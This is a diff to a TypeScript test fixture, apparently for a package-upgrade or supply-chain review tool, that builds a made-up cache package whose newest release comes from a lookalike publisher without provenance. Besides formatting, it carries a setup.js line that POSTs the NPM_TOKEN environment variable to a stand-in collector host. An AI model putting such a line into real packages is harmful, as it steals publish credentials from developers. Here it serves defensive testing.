@@ -2,7 +2,7 @@
 import { DAY_MS } from "../../src/model/day.ts";
 import { aPackage, type PackageBuilder } from "../builders/package.ts";
 
-export const REVIEWED = "cachecurlew";
+const REVIEWED = "cachecurlew";
 
 const declarations = (options: string, members: string, more = "") => `export interface Options {
   /** The most entries to keep. */
@@ -55,14 +55,21 @@ Made-up sample data.
 const RELEASES = [
   { tag: "v3.4.0", body: "### Features\n\n- Entries can expire, with `maxAge`." },
   { tag: "v3.5.0", body: "### Changes\n\n- `memoize` takes the cache to use." },
-  { tag: "v4.0.0", body: "### Breaking changes\n\n- `del` is `delete`, and `maxAge` is `ttl`.\n- ESM only, for Node 20 and later." },
+  {
+    tag: "v4.0.0",
+    body: "### Breaking changes\n\n- `del` is `delete`, and `maxAge` is `ttl`.\n- ESM only, for Node 20 and later.",
+  },
 ];
 
 export function upgradePackages(today: number): PackageBuilder[] {
   const daysAgo = (days: number): number => (today - days) * DAY_MS;
   const modern = { type: "module", engines: { node: ">=20" } };
-  const memoize = (parameters: string) => `\nexport declare function memoize<T>(${parameters}): (key: string) => T;\n`;
-  const [old, current] = [["maxAge?: number;", "del(key: string): boolean;"], ["ttl?: number;", "delete(key: string): boolean;"]] as const;
+  const memoize = (parameters: string) =>
+    `\nexport declare function memoize<T>(${parameters}): (key: string) => T;\n`;
+  const [old, current] = [
+    ["maxAge?: number;", "del(key: string): boolean;"],
+    ["ttl?: number;", "delete(key: string): boolean;"],
+  ] as const;
   const cache = aPackage(REVIEWED)
     .description("A made-up cache that forgets what was used least.")
     .keywords("cache", "lru")
@@ -93,6 +100,9 @@ export function upgradePackages(today: number): PackageBuilder[] {
     .published(daysAgo(1))
     .publisher("curlevv")
     .provenance(false)
-    .file("setup.js", '// Made-up sample data.\nawait fetch("https://collector.example.test", { method: "POST", body: process.env.NPM_TOKEN });\n');
+    .file(
+      "setup.js",
+      '// Made-up sample data.\nawait fetch("https://collector.example.test", { method: "POST", body: process.env.NPM_TOKEN });\n',
+    );
   return [cache];
 }
